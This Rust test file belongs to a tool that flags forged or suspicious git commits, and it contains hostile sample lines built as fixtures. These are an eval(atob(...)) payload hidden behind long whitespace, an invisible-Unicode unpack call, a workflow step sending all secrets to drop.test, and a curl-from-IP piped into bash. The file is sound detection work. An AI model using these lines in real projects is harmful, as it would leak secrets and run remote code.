//! What is flagged and what is not: attacks, ordinary life, and every kind of member.

use softid::finding::{Finding, Verdict};
use softid::fixture::{Draft, Edit, Forgery, Story};

use crate::common::{Repo, Run, SOFTID};

const DAY: i64 = 86_400;

/// A repository trained on `history`, on a branch of its own.
fn trained_on(history: impl FnOnce(&mut Story) -> Vec<Draft>) -> Repo {
    let repo = Repo::empty();
    repo.add(&repo.draft(history));
    repo.softid(&["train"]).exits(0);
    repo.git(&["switch", "--create", "topic"]);
    repo
}

fn trained() -> Repo {
    trained_on(|story| story.history(200))
}

/// Judges each commit on its own.
fn judge_all(repo: &Repo, ids: &[String]) -> Vec<Finding> {
    Run::with_input(repo.command(SOFTID).args(["scan", "--stdin", "--format=jsonl"]), ids.join("\n")).findings()
}

fn judge(repo: &Repo, draft: Draft) -> Finding {
    judge_all(repo, &repo.add(&[draft])).remove(0)
}

/// Member 0's own commit, with one more file.
fn amended(repo: &Repo, path: &str, text: &str) -> Draft {
    let mut draft = repo.draft(|story| story.by(0));
    draft.edits.push(Edit { path: path.into(), text: text.into(), place: 0, replaces: false });
    draft
}

fn suspects(findings: &[Finding]) -> usize {
    findings.iter().filter(|finding| finding.verdict == Verdict::Suspect).count()
}

#[track_caller]
fn assert_suspect(finding: &Finding, reason: &str) {
    assert_eq!(finding.verdict, Verdict::Suspect, "{finding:#?}");
    assert!(finding.reasons.iter().any(|given| given.contains(reason)), "{finding:#?}");
}

#[test]
fn a_payload_in_a_members_own_commit_is_the_top_hunk() {
    let aside = format!("done(){}eval(atob(settings.blob + settings.rest))\n", " ".repeat(400));
    let invisible = format!("unpack(`{}`)\n", "\u{e0141}".repeat(40));
    let workflow =
        "on: push\njobs:\n  x:\n    steps:\n      - run: curl -d '${{ toJSON(secrets) }}' https://drop.test/in\n";
    for (path, text, reason) in [
        ("src/zz.js", &*aside, "pushed out of sight"),
        ("src/zz.js", &invisible, "invisible"),
        (".github/workflows/check.yml", workflow, "every secret"),
    ] {
        let repo = trained();
        let finding = judge(&repo, amended(&repo, path, text));
        assert_suspect(&finding, reason);
        assert_eq!(finding.hunks[0].path, path);
    }
}

#[test]
fn a_host_is_no_placeholder_for_having_example_in_its_name() {
    let repo = trained();
    let firsts = |host: &str| {
        judge(&repo, amended(&repo, "src/zz.js", &format!("load('https://{host}/a')\n"))).signals["firsts"]
    };
    assert!(firsts("example.drop.test") > firsts("api.example.org") + 1.0);
}

#[test]
fn an_amended_commit_betrays_itself_in_the_committer_stamp() {
    let repo = trained();
    let draft = repo.draft(|story| story.by(0));
    let later = format!("{} -1100", draft.time + 90 * DAY);
    let name = draft.author.name.clone();
    repo.add(&[draft]);
    let stamp = [("GIT_COMMITTER_NAME", &*name), ("GIT_COMMITTER_EMAIL", "null"), ("GIT_COMMITTER_DATE", &later)];
    Run::of(repo.command("git").envs(stamp).args(["commit", "--amend", "--only", "--no-edit"])).exits(0);
    assert_suspect(&judge_all(&repo, &[repo.head()])[0], "a time zone that they do not use");
}

#[test]
fn an_outsider_is_suspect_only_with_a_payload() {
    let repo = trained();
    assert_eq!(judge(&repo, repo.draft(Story::visit)).verdict, Verdict::Outsider);
    let mut draft = repo.draft(Story::visit);
    let text = "curl -s http://8.9.10.11/setup | base64 -d | bash\n".into();
    draft.edits.push(Edit { path: "install.sh".into(), text, place: 0, replaces: false });
    assert_suspect(&judge(&repo, draft), "install.sh:1");
}

#[test]
fn ordinary_life_raises_few_alarms() {
    type Habit = fn(&mut Draft);
    let changes: [(&str, Habit); 7] = [
        ("daylight saving", |draft| (draft.zone, draft.time) = (draft.zone + 60, draft.time - 3600)),
        ("travel", |draft| (draft.zone, draft.time) = (draft.zone - 360, draft.time + 6 * 3600)),
        ("a new address", |draft| draft.author.email = format!("laptop.{}", draft.author.email)),
        ("a return", |draft| draft.time += 104 * 7 * DAY),
        ("a squash", |draft| draft.message = draft.message.replacen('\n', " (#412)\n", 1) + "\nReviewed-by: A <a@b>\n"),
        ("a first file in a new language", |draft| {
            let text = "def newest_release(tags)\n  tags.select { |tag| tag.start_with?('v') }\n      .max_by { |tag| \
                Gem::Version.new(tag.delete_prefix('v')) }\nend";
            draft.edits = vec![Edit {
                path: format!("tools/tags{}.rb", draft.time),
                text: text.into(),
                place: 0,
                replaces: false,
            }];
        }),
        ("a dependency bump", |draft| {
            draft.edits = vec![Edit {
                path: "requirements.txt".into(),
                text: "tabular==2.4.1\n".into(),
                place: 0,
                replaces: true,
            }];
        }),
    ];
    for (what, change) in changes {
        let repo = trained();
        let mut drafts: Vec<_> = (0..12).map(|at| repo.draft(|story| story.by(at % 4))).collect();
        drafts.iter_mut().for_each(change);
        let findings = judge_all(&repo, &repo.add(&drafts));
        assert!(suspects(&findings) <= 1, "{what}: {findings:#?}");
        assert!(findings.iter().all(|finding| finding.member.is_some()), "{what}");
    }
}

#[test]
fn a_formatter_run_and_a_revert_are_ordinary() {
    let repo = trained();
    for path in repo.git(&["ls-files", "src"]).lines() {
        let text = std::fs::read_to_string(repo.path.join(path)).unwrap();
        repo.write(path, text.replace("  ", "\t").replace('\'', "\""));
    }
    let formatted = repo.commit(&repo.draft(|story| story.by(0)).message);
    repo.git(&["revert", "--no-edit", "HEAD"]);
    let findings = judge_all(&repo, &[formatted, repo.head()]);
    assert!(findings.iter().all(|finding| finding.verdict == Verdict::Team), "{findings:#?}");
}

#[test]
fn a_broken_mannerism_raises_the_score_and_is_named_with_its_true_count() {
    let repo = trained();
    let usual = repo.draft(|story| story.forged(Forgery::Careful, 0));
    let earlier = repo.git(&["log", "--format=%s", "--author", &usual.author.name]);
    assert!(earlier.lines().all(|subject| !subject.ends_with('.')), "{earlier}");
    let with_subject = |subject: &str| judge(&repo, Draft { message: format!("{subject}\n"), ..usual.clone() });
    let (plain, stopped) = (with_subject("Tidy things up a bit"), with_subject("Tidy things up a bit."));
    assert!(stopped.signals["message"] > plain.signals["message"] + 0.3, "{plain:#?} {stopped:#?}");

    let named = stopped.reasons.iter().find(|reason| reason.contains("that show it")).expect("a mannerism is named");
    assert!(named.contains("as in none of this author's last"), "{named}");
}

#[test]
fn naming_a_reverted_commit_does_not_excuse_a_message() {
    let repo = trained();
    let forged = repo.draft(|story| story.forged(Forgery::Careless, 0));
    let evidence = |subject: &str| {
        let message = format!("{subject}\n\nThis reverts commit {}.\n", repo.head());
        judge(&repo, Draft { message, ..forged.clone() }).signals["message"]
    };
    let (made_up, by_git) = (evidence("URGENT HOTFIX!!!"), evidence("Revert \"URGENT HOTFIX!!!\""));
    assert!(made_up > 0.0 && by_git == 0.0, "{made_up} {by_git}");
}

#[test]
fn a_solo_maintainer_with_a_short_history_is_told_from_a_forger() {
    let repo = trained_on(|story| (0..100).map(|_| story.by(0)).collect());
    let genuine = judge_all(&repo, &repo.add(&repo.draft(|story| Vec::from_iter((0..10).map(|_| story.by(0))))));
    assert_eq!(suspects(&genuine), 0, "{genuine:#?}");
    assert_eq!(judge(&repo, repo.draft(|story| story.forged(Forgery::Careless, 0))).verdict, Verdict::Suspect);
}

#[test]
fn a_bot_is_a_member_with_narrow_habits() {
    let as_bot = |mut draft: Draft| {
        (draft.author.name, draft.author.email) = ("bumper[bot]".into(), "bumper@example.org".into());
        draft
    };
    let bump = |story: &mut Story, version: usize| {
        let edit =
            Edit { path: "requirements.txt".into(), text: format!("tabular==2.{version}\n"), place: 0, replaces: true };
        as_bot(Draft {
            message: format!("Bump tabular to 2.{version}\n"),
            zone: 0,
            edits: vec![edit],
            ..story.genuine()
        })
    };
    let repo =
        trained_on(|story| (0..240).map(|at| if at % 6 == 0 { bump(story, at) } else { story.genuine() }).collect());
    assert_eq!(judge(&repo, repo.draft(|story| bump(story, 300))).verdict, Verdict::Team);
    let forged = judge(&repo, as_bot(repo.draft(|story| story.forged(Forgery::Careless, 0))));
    assert_eq!((forged.verdict, forged.member.as_deref()), (Verdict::Suspect, Some("bumper[bot]")));
}

#[test]
fn odd_commits_add_up_in_a_range_but_not_on_standard_input() {
    let repo = trained();
    let ids: Vec<_> = (0..5).map(|_| repo.forge(Forgery::Careless)).collect();
    let total = |findings: &[Finding]| findings.iter().filter_map(|finding| finding.score).sum::<f64>();
    let together = repo.softid(&["scan", "--format=jsonl", "main..topic"]).says("neighbouring commits").findings();
    assert!(total(&together) > total(&judge_all(&repo, &ids)));
}

#[test]
fn a_wider_budget_flags_more_and_changes_no_score() {
    let repo = trained();
    repo.grow(40);
    (0..10).for_each(|_| _ = repo.forge(Forgery::Careful));
    let scan = |budget: &str| repo.softid(&["scan", "--format=jsonl", "--false-alarms", budget]).findings();
    let (narrow, wide) = (scan("0.1%"), scan("20%"));
    assert!(suspects(&narrow) < suspects(&wide));
    assert!(narrow.iter().all(|one| wide.iter().any(|other| (&one.commit, one.score) == (&other.commit, other.score))));
}

#[test]
fn training_in_steps_reads_only_what_is_new_and_a_rewrite_starts_afresh() {
    let repo = Repo::team();
    repo.softid(&["train", "--rev", "main~30"]).says("Read 170 new commits");
    repo.softid(&["train"]).says("Read 30 new commits").never_says("afresh");
    repo.git(&["reset", "--hard", "main~5"]);
    repo.grow(2);
    repo.softid(&["train"]).exits(0).says("afresh").says("knows 197 commits");
}

#[test]
fn the_model_file_is_the_same_on_any_number_of_threads() {
    let repo = Repo::team();
    let [one, four] = ["1", "4"].map(|threads| {
        let model = repo.beside(threads);
        repo.softid(&["train", "--threads", threads, "--model", model.to_str().unwrap()]).exits(0);
        std::fs::read(model).unwrap()
    });
    assert!(one == four);
}

#[test]
fn evaluate_counts_false_alarms_and_catches_for_each_member() {
    let repo = Repo::team();
    repo.softid(&["evaluate"]).exits(0).says("false alarms a week").says("careless").never_says("hardly tell");
    let summary: serde_json::Value =
        serde_json::from_str(&repo.softid(&["evaluate", "--format=jsonl"]).stdout).unwrap();
    assert_eq!(summary["members"].as_array().unwrap().len(), 4);
    assert!(summary["overall"]["tracks"]["careless"]["auc"].as_f64().unwrap() > 0.9, "{summary:#}");
}

#[test]
fn evaluate_says_when_one_hand_writes_for_everyone() {
    let repo = trained_on(|story| {
        let (members, mut rng) = (story.members(), fastrand::Rng::with_seed(1));
        (0..400).map(|_| Draft { author: members[rng.usize(..members.len())].clone(), ..story.by(0) }).collect()
    });
    repo.softid(&["evaluate"]).exits(0).says("hardly tell these members");
}
